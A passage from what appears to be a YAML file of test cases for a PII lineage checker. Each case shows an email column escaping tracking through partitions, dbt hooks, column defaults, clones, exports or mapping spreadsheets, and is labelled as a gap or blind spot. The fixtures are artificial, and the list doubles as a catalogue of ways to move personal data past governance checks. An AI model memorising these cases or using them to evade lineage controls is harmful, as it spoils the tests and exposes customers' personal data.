    a.sql: create table dw.c (id int, email text) partition by range(id); insert into dw.c select 
      id,email from shop.customers;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
  then:
    - b.sql: alter table dw.c detach partition dw.c_2024; alter table dw.c_2024 set schema archive;
a mapping's target key is a column that no row takes:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,target_key
      shop.customers,country,cache.geo,country,email
a log detaches a partition of the source:
  dialect: postgres
  rule: gap
  files:
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      0,alter table shop.customers detach partition shop.customers_2019 concurrently,2026-12-20 10:00:00,etl,1,SUCCESS
      1,alter table shop.customers_2019 set schema archive,2026-12-20 10:01:00,etl,1,SUCCESS
a child table stops inheriting:
  dialect: postgres
  rule: gap
  files:
    a.sql: alter table shop.customers_2019 no inherit shop.customers;
MariaDB converts a partition to a table:
  dialect: mysql
  rule: gap
  files:
    a.sql: create table dw.c (id int, email varchar(200)) partition by range(id) (partition p0 
      values less than (100), partition p1 values less than maxvalue); insert into dw.c select id, 
      email from shop.customers; alter table dw.c convert partition p0 to table arch.c;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
MariaDB converts a table to a partition:
  dialect: mysql
  rule: gap
  files:
    a.sql: create table dw.s as select id, email from shop.customers; create table dw.c (id int, 
      email varchar(200)) partition by range(id) (partition p0 values less than (0)); alter table 
      dw.c convert table dw.s to partition p1 values less than maxvalue;
    t.csv: |
      asset,column,tag
      dw.s,email,PII
a mapping lists other source columns:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,other_source_columns
      shop.customers,country,cache.geo,country,"email, id"
a reference line's label shows a field:
  dialect: postgres
  rule: gap
  files:
    w.twb: <workbook><datasources><datasource caption='Customers' name='a'><connection 
      class='postgres'><relation name='customers' table='[shop].[customers]' 
      type='table'/></connection><column name='[id]'/><column name='[email]'/><column 
      name='[country]'/></datasource></datasources><worksheets><worksheet 
      name='S'><table><rows>[a].[none:country:nk]</rows><panes><pane><reference-line 
      axis-column='[a].[sum:id:qk]' value-column='[a].[sum:id:qk]' label-type='custom' 
      label='&lt;[a].[min:email:nk]&gt;'/></pane></panes></table></worksheet></worksheets></workbook>
    t.csv: |
      asset,column,tag
      w.data.Customers,email,PII
a note says that a value includes another column:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,notes
      shop.customers,id,dw.c,label,Customer id followed by email
a search service depends on the source:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      referenced_database,referenced_schema,referenced_object_name,referenced_object_id,referenced_object_domain,referencing_database,referencing_schema,referencing_object_name,referencing_object_id,referencing_object_domain,dependency_type
      DB,SHOP,CUSTOMERS,1,TABLE,DB,AI,CUST_SEARCH,2,CORTEX SEARCH SERVICE,BY_NAME
the access history has no source for an unpivoted value:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q1,2026-12-20 10:01:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}, {""columnName"": ""COUNTRY""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}, {""columnName"": ""COUNTRY""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.ATTRS"", ""columns"": [{""columnName"": ""ID"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}]}, {""columnName"": ""K"", ""directSources"": [], ""baseSources"": []}, {""columnName"": ""V"", ""directSources"": [], ""baseSources"": []}]}]",
Elementary keeps samples of a test's failing rows:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: "1.0"
      profile: p
      models:
        elementary:
          +schema: elementary
      vars:
        test_sample_row_count: 100
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
              columns:
                - name: email
                  data_tests: [unique]
    p/packages.yml: |
      packages:
        - package: elementary-data/elementary
          version: 0.16.0
    p/models/m.sql: select id from {{ source('shop','customers') }}
an event has no inputs for a payload, and no schema:
  dialect: postgres
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-20T10:01:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.t", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "payload": {"inputFields": []}}}}}]}
an aggregate's rule says that its key is kept:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,kind,expression
      shop.customers,email,dw.c,info,aggregate,"count per email, email kept as key"
BigQuery's copy materialization:
  dialect: bigquery
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    p/models/m.sql: |-
      {{ config(materialized='copy') }}
      {{ source('shop','customers') }}
a hook's macro renames its table by the adapter:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
      models:
        p:
          +pre-hook: "{{ keep() }}"
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    p/models/m.sql: "{{ config(materialized='table') }} select id, email from {{ source('shop','customers')
      }}"
    p/models/m.yml: |
      version: 2
      models:
        - name: m
          columns:
            - name: email
              tags: [pii]
    p/macros/o.sql: "{% macro keep() %}{% do adapter.rename_relation(this, this.incorporate(path={'identifier':
      this.identifier ~ '_prev'})) %}{% endmacro %}"
an operation copies a table by the adapter:
  dialect: bigquery
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    p/models/m.sql: "{{ config(materialized='table') }} select id, email from {{ source('shop','customers')
      }}"
    p/models/m.yml: |
      version: 2
      models:
        - name: m
          columns:
            - name: email
              tags: [pii]
    p/macros/o.sql: "{% macro snap() %}{% set t = api.Relation.create(database='p', schema='bak', identifier='c')
      %}{% do adapter.copy_table(source('shop','customers'), t, 'table') %}{% endmacro %}"
an event describes a column by SQL, and lists no input:
  dialect: postgres
  rule: gap
  files:
    e.json: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-0000-0000-000000000001"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id"}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email"}]}, "k": {"inputFields": [], "transformationDescription": "lower(email)", "transformationType": "IDENTITY"}}}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "k", "type": "string"}]}}}]}
    t.csv: |
      asset,column,tag
      dw.c,email,PII
the access history has no source for a payload beside a tagged column:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q0,2026-12-20 10:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}, {""columnName"": ""COUNTRY""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}, {""columnName"": ""COUNTRY""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.C"", ""columns"": [{""columnName"": ""ID"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}]}, {""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}]}, {""columnName"": ""PAYLOAD"", ""directSources"": [], ""baseSources"": []}]}]",
    t.csv: |
      asset,column,tag
      DB.DW.C,EMAIL,PII
Databricks has no source for a column named after a tagged one:
  dialect: databricks
  rule: gap
  files:
    x/c.csv: |
      entity_type,entity_id,entity_run_id,source_table_full_name,source_path,source_type,target_table_full_name,target_path,target_type,created_by,event_time,source_column_name,target_column_name
      JOB,1,r1,prod.shop.customers,,TABLE,prod.dw.c,,TABLE,e@example.com,2026-12-30T01:00:00Z,email,email
      JOB,1,r1,,,,prod.dw.c,,TABLE,e@example.com,2026-12-30T01:01:00Z,,email_norm
    t.csv: |
      asset,column,tag
      prod.dw.c,email,PII
a mapping's own header names a column of the next layer:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,gold_layer
      shop.customers,email,dw.c,email,gold.dim_c.email_address
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping names the column for a previous value:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,Previous Value Column
      shop.customers,email,dw.c,email,direct,prev_email
    d.sql: create table dw.c (id int, email text, prev_email text);
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping's row continues the concatenation above:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation
      shop.customers,country,dw.c,contact_key,concatenate with next row
      shop.customers,email,dw.c,,
    t.csv: |
      asset,column,tag
      dw.c,phone,PII
a mapping has a field for each target system:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Salesforce Field,Marketo Field
      shop.customers,email,dw.c,email,Contact.Email,Lead.emailAddress
      shop.customers,id,dw.c,id,Contact.ExtId__c,
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a dbt model's text is only its parent's name:
  dialect: bigquery
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/src.yml: |
      sources:
        - name: shop
          tables: [{name: customers}]
    p/models/m.sql: "{{ config(materialized='mirror') }} {{ source('shop', 'customers') }}"
a mapping's mask is a spreadsheet's formula that keeps the name:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,mask,"=LEFT(email, FIND(""@"", email) - 1)"
a mapping's mask is pandas' lower:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,mask,"df[""email""].str.lower()"
a mapping's mask cuts a cell and not the column:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,mask,"=LEFT(B2, FIND(""@"", B2) - 1)"
a mapping's mask is Java's split:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,mask,"row1.email.split(""@"")[0]"
a mapping's mask is a macro that splits:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,mask,"{{ dbt.split_part('email', ""'@'"", 1) }}"
a mapping's mask is an ETL tool's own function:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,mask,toLower(email)
a mapping's aggregate is TEXTJOIN:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,kind,expression
      shop.customers,email,dw.c,handle,aggregate,"=TEXTJOIN("", "", TRUE, email)"
a script drops a column, and clones the table as it was:
  dialect: snowflake
  rule: blind-spot
  files:
    j.sql: create or replace table dw.x as select id, email from shop.customers;
  then:
    - j.sql: |
        create or replace table dw.x as select id from shop.customers;
        create or replace table dw.x_before clone dw.x at (offset => -3600);
a script overwrites a table with fewer columns, and reads its last version:
  dialect: databricks
  rule: blind-spot
  files:
    j.sql: create or replace table dw.x as select id, email from shop.customers;
  then:
    - j.sql: |
        create or replace table dw.x as select id from shop.customers;
        create or replace table dw.x_before as select * from dw.x version as of 3;
Redshift's rejected rows are kept:
  dialect: redshift
  rule: blind-spot
  files:
    job.sql: unload ('select id,email from shop.customers') to 's3://b/c/' iam_role default; create 
      table dw.c (id int, email varchar(20)); copy dw.c from 's3://b/c/' iam_role default maxerror 
      100; create table dw.bad as select raw_line, raw_field_value from stl_load_errors;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
      s3://b/c,email,PII
a cancelled CTAS leaves files at its location:
  dialect: trino
  rule: gap
  files:
    l.csv: |
      query,start_time,user,status
      "create table dw.x with (external_location='s3://lake/x/') as select id,email from shop.customers",2026-12-20 10:01:00,e,CANCELLED
      select 1,2026-12-20 10:00:00,e,SUCCEEDED
a note says that the target is mirrored:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,Notes
      shop.customers,email,dw.c,email,direct,Mirrored in dw.c_eu
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a note names the target's backup:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,Notes
      shop.customers,email,dw.c,email,direct,Nightly backup: bak.customers_full
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a rule names a column before a remark in brackets:
  rule: unmatched-tag
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation
      shop.customers,email,dw.c,email,direct
      N/A,N/A,dw.c,prev_email,Previous value of email (SCD3)
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping says where its history is kept:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,SCD Type
      shop.customers,email,dw.c,email,direct,"Type 2, history in dw.c_hist"
    t.csv: |
      asset,column,tag
      dw.c,email,PII
Athena's ha keeps the versions before a mask:
  rule: gap
  files:
    target/manifest.json: "{\"metadata\": {\"dbt_schema_version\": \"https://schemas.getdbt.com/dbt/manifest/v12.json\"\
      , \"dbt_version\": \"1.9.2\", \"adapter_type\": \"athena\", \"project_name\": \"acme\", \"generated_at\"\
      : \"2026-09-01T00:00:00Z\"}, \"nodes\": {\"model.acme.c\": {\"resource_type\": \"model\", \"name\"\
      : \"c\", \"alias\": \"c\", \"unique_id\": \"model.acme.c\", \"package_name\": \"acme\", \"database\"\
      : \"prod\", \"schema\": \"dw\", \"relation_name\": \"prod.dw.c\", \"path\": \"c.sql\", \"original_file_path\"\
      : \"models/c.sql\", \"fqn\": [\"acme\", \"c\"], \"language\": \"sql\", \"raw_code\": \"select id,
      email as contact from {{ source('shop','customers') }}\", \"compiled\": true, \"compiled_code\"\
      : \"select id, email as contact from prod.shop.customers\", \"config\": {\"enabled\": true, \"materialized\"\
      : \"table\", \"tags\": [], \"meta\": {}, \"pre-hook\": [], \"post-hook\": [], \"ha\": true, \"versions_to_keep\"\
      : 4}, \"columns\": {}, \"tags\": [], \"meta\": {}, \"depends_on\": {\"macros\": [], \"nodes\": [\"\
      source.acme.shop.customers\"]}}}, \"sources\": {\"source.acme.shop.customers\": {\"resource_type\"\
      : \"source\", \"unique_id\": \"source.acme.shop.customers\", \"package_name\": \"acme\", \"source_name\"\
      : \"shop\", \"name\": \"customers\", \"identifier\": \"customers\", \"database\": \"prod\", \"schema\"\
      : \"shop\", \"relation_name\": \"prod.shop.customers\", \"columns\": {}, \"config\": {\"enabled\"\
      : true}}}, \"macros\": {}, \"exposures\": {}, \"disabled\": {}}"
  then:
    - target/manifest.json: "{\"metadata\": {\"dbt_schema_version\": \"https://schemas.getdbt.com/dbt/manifest/v12.json\"\
        , \"dbt_version\": \"1.9.2\", \"adapter_type\": \"athena\", \"project_name\": \"acme\", \"generated_at\"\
        : \"2026-09-01T00:00:00Z\"}, \"nodes\": {\"model.acme.c\": {\"resource_type\": \"model\", \"name\"\
        : \"c\", \"alias\": \"c\", \"unique_id\": \"model.acme.c\", \"package_name\": \"acme\", \"database\"\
        : \"prod\", \"schema\": \"dw\", \"relation_name\": \"prod.dw.c\", \"path\": \"c.sql\", \"original_file_path\"\
        : \"models/c.sql\", \"fqn\": [\"acme\", \"c\"], \"language\": \"sql\", \"raw_code\": \"select
        id, 'x' as contact from {{ source('shop','customers') }}\", \"compiled\": true, \"compiled_code\"\
        : \"select id, 'x' as contact from prod.shop.customers\", \"config\": {\"enabled\": true, \"materialized\"\
        : \"table\", \"tags\": [], \"meta\": {}, \"pre-hook\": [], \"post-hook\": [], \"ha\": true, \"\
        versions_to_keep\": 4}, \"columns\": {}, \"tags\": [], \"meta\": {}, \"depends_on\": {\"macros\"\
        : [], \"nodes\": [\"source.acme.shop.customers\"]}}}, \"sources\": {\"source.acme.shop.customers\"\
        : {\"resource_type\": \"source\", \"unique_id\": \"source.acme.shop.customers\", \"package_name\"\
        : \"acme\", \"source_name\": \"shop\", \"name\": \"customers\", \"identifier\": \"customers\"\
        , \"database\": \"prod\", \"schema\": \"shop\", \"relation_name\": \"prod.shop.customers\", \"\
        columns\": {}, \"config\": {\"enabled\": true}}}, \"macros\": {}, \"exposures\": {}, \"disabled\"\
        : {}}"
a ClickHouse view fills another model's table:
  rule: gap
  files:
    target/manifest.json: "{\"metadata\": {\"dbt_schema_version\": \"https://schemas.getdbt.com/dbt/manifest/v12.json\"\
      , \"dbt_version\": \"1.9.2\", \"adapter_type\": \"clickhouse\", \"project_name\": \"acme\", \"generated_at\"\
      : \"2026-09-01T00:00:00Z\"}, \"nodes\": {\"model.acme.c\": {\"resource_type\": \"model\", \"name\"\
      : \"c\", \"alias\": \"c\", \"unique_id\": \"model.acme.c\", \"package_name\": \"acme\", \"database\"\
      : \"prod\", \"schema\": \"dw\", \"relation_name\": \"prod.dw.c\", \"path\": \"c.sql\", \"original_file_path\"\
      : \"models/c.sql\", \"fqn\": [\"acme\", \"c\"], \"language\": \"sql\", \"raw_code\": \"{{ materialization_target_table(ref('t'))
      }}\\nselect id, email, country from {{ source('shop','customers') }}\", \"compiled\": true, \"compiled_code\"\
      : \"-- materialization_target_table: `dw`.`t`\\nselect id, email, country from prod.shop.customers\"\
      , \"config\": {\"enabled\": true, \"materialized\": \"materialized_view\", \"tags\": [], \"meta\"\
      : {}, \"pre-hook\": [], \"post-hook\": []}, \"columns\": {\"email\": {\"name\": \"email\", \"tags\"\
      : [\"pii\"], \"meta\": {}}}, \"tags\": [], \"meta\": {}, \"depends_on\": {\"macros\": [], \"nodes\"\
      : [\"source.acme.shop.customers\", \"model.acme.t\"]}}, \"model.acme.t\": {\"resource_type\": \"\
      model\", \"name\": \"t\", \"alias\": \"t\", \"unique_id\": \"model.acme.t\", \"package_name\": \"\
      acme\", \"database\": \"prod\", \"schema\": \"dw\", \"relation_name\": \"prod.dw.t\", \"path\":
      \"t.sql\", \"original_file_path\": \"models/t.sql\", \"fqn\": [\"acme\", \"t\"], \"language\": \"\
      sql\", \"raw_code\": \"select 0 as id, '' as email, '' as country where 0\", \"compiled\": true,
      \"compiled_code\": \"select 0 as id, '' as email, '' as country where 0\", \"config\": {\"enabled\"\
      : true, \"materialized\": \"table\", \"tags\": [], \"meta\": {}, \"pre-hook\": [], \"post-hook\"\
      : []}, \"columns\": {}, \"tags\": [], \"meta\": {}, \"depends_on\": {\"macros\": [], \"nodes\":
      []}}}, \"sources\": {\"source.acme.shop.customers\": {\"resource_type\": \"source\", \"unique_id\"\
      : \"source.acme.shop.customers\", \"package_name\": \"acme\", \"source_name\": \"shop\", \"name\"\
      : \"customers\", \"identifier\": \"customers\", \"database\": \"prod\", \"schema\": \"shop\", \"\
      relation_name\": \"prod.shop.customers\", \"columns\": {}, \"config\": {\"enabled\": true}}}, \"\
      macros\": {}, \"exposures\": {}, \"disabled\": {}}"
the tokens of Oracle's text index are kept:
  dialect: oracle
  rule: blind-spot
  files:
    j.sql: |-
      create index shop.ix on shop.customers(email) indextype is ctxsys.context;
      create table dw.words as select token_text from shop.dr$ix$i;
the words of MySQL's full-text index are kept:
  dialect: mysql
  rule: blind-spot
  files:
    j.sql: |-
      alter table shop.customers add fulltext index f(email);
      set global innodb_ft_aux_table='shop/customers';
      create table dw.words as select word from information_schema.innodb_ft_index_table;
re_data stores samples of a model:
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: acme
      version: "1.0"
      config-version: 2
      profile: acme
      vars:
        re_data:store_table_samples: true
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/packages.yml: |
      packages:
      - package: re-data/re_data
        version: 0.11.0
    p/models/c.sql: |-
      {{ config(re_data_monitored=true, re_data_time_filter=none) }}
      select id, email from {{ source('shop','customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: c
        columns:
        - name: email
          tags: [pii]
Oracle sets a whole row from a record:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.t(id number, contact varchar2(200), country varchar2(20));
      insert into dw.t(id) select id from shop.customers;
      begin for r in (select * from shop.customers) loop update dw.t set row = r where id = r.id; end loop; end;
      /
      create table mart.x as select id, contact from dw.t;
      drop table dw.t purge;
Snowflake's load history names an exported file:
  dialect: snowflake
  rule: gap
  files:
    u.sql: copy into 's3://lake/crm/' from (select id, email from shop.customers);
    x/e.csv: |
      TABLE_ID,TABLE_NAME,SCHEMA_NAME,CATALOG_NAME,FILE_NAME,LAST_LOAD_TIME,STATUS,ROW_COUNT
      5,CONTACTS,CRM,PROD,s3://lake/crm/data_0_0_0.csv.gz,2026-12-30 10:00:00,LOADED,100
    more_tags.csv: |
      asset,column,tag
      s3://lake/crm,email,PII
Redshift's list of external tables has an exported folder:
  dialect: snowflake
  rule: gap
  files:
    u.sql: copy into 's3://lake/crm/' from (select id, email from shop.customers);
    x/e.csv: |
      schemaname,tablename,location,input_format
      spectrum,contacts,s3://lake/crm/,org.apache.hadoop.mapred.TextInputFormat
    more_tags.csv: |
      asset,column,tag
      s3://lake/crm,email,PII
a Delta table's history shows a clone:
  dialect: databricks
  rule: gap
  files:
    x/h.csv: |
      table_name,version,timestamp,userName,operation,operationParameters
      dev.shop_copy.cust,0,2026-12-30T01:00:00Z,etl,CLONE,"{""source"":""prod.shop.customers"",""sourceVersion"":""4"",""isShallow"":""false""}"
a trigger replaces its whole row:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: create table dw.t(id int,email text,login text); create function dw.f() returns trigger
      language plpgsql as $$ begin new := jsonb_populate_record(new, jsonb_build_object('login', 
      new.email)); return new; end $$; create trigger g before insert on dw.t for each row execute 
      function dw.f(); insert into dw.t(id,email) select id,email from shop.customers;
    more_tags.csv: |
      asset,column,tag
      dw.t,email,PII
a hook writes the result of run_query into an INSERT:
  dialect: snowflake
  rule: blind-spot
  files:
    proj/dbt_project.yml: |
      name: acme
      version: "1.0"
      config-version: 2
      profile: acme
      on-run-end: "{{ dups() }}"
    proj/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    proj/models/c.sql: "{{ config(materialized='table') }} select id, email from {{ source('shop','customers')
      }}"
    proj/models/s.yml: |
      version: 2
      models:
        - name: c
          columns:
            - name: email
              tags: [PII]
    proj/macros/p.sql: "{% macro dups() %}{% if execute %}{% set r = run_query('select email from ' ~
      ref('c') ~ ' group by 1 having count(*)>1') %}{% for row in r.rows %}insert into ops.dups(v) values
      ('{{ row[0] }}');{% endfor %}{% endif %}{% endmacro %}"
a rule says that the entire record is kept:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,expression
      shop.customers,id,dw.c,id,
      shop.customers,id,dw.c,raw,Entire source record as JSON
a dbt contract has a generated column:
  rule: gap
  files:
    target/manifest.json: "{\"metadata\": {\"dbt_schema_version\": \"https://schemas.getdbt.com/dbt/manifest/v12.json\"\
      , \"dbt_version\": \"1.9.2\", \"adapter_type\": \"postgres\", \"project_name\": \"acme\", \"generated_at\"\
      : \"2026-09-01T00:00:00Z\"}, \"nodes\": {\"model.acme.c\": {\"resource_type\": \"model\", \"name\"\
      : \"c\", \"alias\": \"c\", \"unique_id\": \"model.acme.c\", \"package_name\": \"acme\", \"database\"\
      : \"prod\", \"schema\": \"dw\", \"relation_name\": \"prod.dw.c\", \"path\": \"c.sql\", \"original_file_path\"\
      : \"models/c.sql\", \"fqn\": [\"acme\", \"c\"], \"language\": \"sql\", \"raw_code\": \"select id,
      email, null::text as login from {{ source('shop','customers') }}\", \"compiled\": true, \"compiled_code\"\
      : \"select id, email, null::text as login from prod.shop.customers\", \"config\": {\"enabled\":
      true, \"materialized\": \"table\", \"tags\": [], \"meta\": {}, \"pre-hook\": [], \"post-hook\":
      [], \"contract\": {\"enforced\": true}}, \"columns\": {\"id\": {\"name\": \"id\", \"data_type\"\
      : \"int\"}, \"email\": {\"name\": \"email\", \"data_type\": \"text\", \"tags\": [\"pii\"]}, \"login\"\
      : {\"name\": \"login\", \"data_type\": \"text\", \"constraints\": [{\"type\": \"custom\", \"expression\"\
      : \"generated always as (lower(email)) stored\"}]}}, \"tags\": [], \"meta\": {}, \"depends_on\"\
      : {\"macros\": [], \"nodes\": [\"source.acme.shop.customers\"]}}}, \"sources\": {\"source.acme.shop.customers\"\
      : {\"resource_type\": \"source\", \"unique_id\": \"source.acme.shop.customers\", \"package_name\"\
      : \"acme\", \"source_name\": \"shop\", \"name\": \"customers\", \"identifier\": \"customers\", \"\
      database\": \"prod\", \"schema\": \"shop\", \"relation_name\": \"prod.shop.customers\", \"columns\"\
      : {}, \"config\": {\"enabled\": true}}}, \"macros\": {}, \"exposures\": {}, \"disabled\": {}}"
a Fabric shortcut leads to a table's folder:
  rule: blind-spot
  files:
    x/d.sql: |
      create table dw.other (id int);
    x/shortcuts.metadata.json: |
      [
       {
        "name": "people",
        "path": "/Tables/dw",
        "target": {
         "type": "OneLake",
         "oneLake": {
          "path": "Tables/shop/customers",
          "itemId": "a",
          "workspaceId": "b"
         }
        }
       }
      ]
Glue's list of tables has one over a tagged export:
  dialect: snowflake
  rule: blind-spot
  files:
    u.sql: copy into 's3://lake/crm/' from (select id, email from shop.customers);
    x/g.json: '{"TableList": [{"Name": "contacts", "DatabaseName": "crm", "TableType": "EXTERNAL_TABLE",
      "StorageDescriptor": {"Columns": [{"Name": "id", "Type": "int"}, {"Name": "email", "Type": "string"}],
      "Location": "s3://lake/crm/"}}]}'
    x/t.csv: |
      asset,owner
      shop.customers,crm
    more_tags.csv: |
      asset,column,tag
      s3://lake/crm,email,PII
psql sends a result to a file:
  dialect: postgres
  rule: blind-spot
  files:
    l.sql: |
      select email from shop.customers \g /tmp/out.csv
a database is restored under another name:
  dialect: tsql
  rule: blind-spot
  files:
    l.sql: |
      BACKUP DATABASE shop TO DISK='c:\b.bak'; RESTORE DATABASE dev FROM DISK='c:\b.bak';
ClickHouse materializes a column from another:
  dialect: clickhouse
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    job.sql: |
      create table dw.c (id Int32, email String, login String materialized lower(email) codec(ZSTD)) engine=MergeTree order by id;
      insert into dw.c select id, email from shop.customers;
ClickHouse adds an alias of a column:
  dialect: clickhouse
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    job.sql: |
      create table dw.c engine=MergeTree order by id as select id, email from shop.customers;
      alter table dw.c add column login String alias email after id;
ClickHouse modifies a column to have a default:
  dialect: clickhouse
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    job.sql: |
      create table dw.c (id Int32, email String, login String) engine=MergeTree order by id;
      alter table dw.c modify column login String default if(email is not null, email, '');
      insert into dw.c (id, email) select id, email from shop.customers;
MySQL sets a default from another column:
  dialect: mysql
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    job.sql: |
      create table dw.c (id int, email text, login text);
      alter table dw.c alter column login set default (lower(email));
      insert into dw.c (id, email) select id, email from shop.customers;
a Snowflake default is another column:
  dialect: snowflake
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    job.sql: |
      create table dw.c (id int, email text, login text default email || '' not null);
      insert into dw.c (id, email) select id, email from shop.customers;
a later load makes a table like one with a generated column:
  dialect: mysql
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    a.sql: |
      create table dw.t (id int, email text, login text as (lower(email)));
  then:
    - b.sql: |
        create table dw.c like dw.t;
        insert into dw.c (id, email) select id, email from shop.customers;
FOR XML joins addresses in an APPLY:
  dialect: tsql
  rule: gap
  files:
    job.sql: select c.id,stuff(x.j,1,1,'') as emails into dw.c from shop.customers c cross apply 
      (select ',' as [text()], d.email as [text()] from shop.customers d where d.country=c.country 
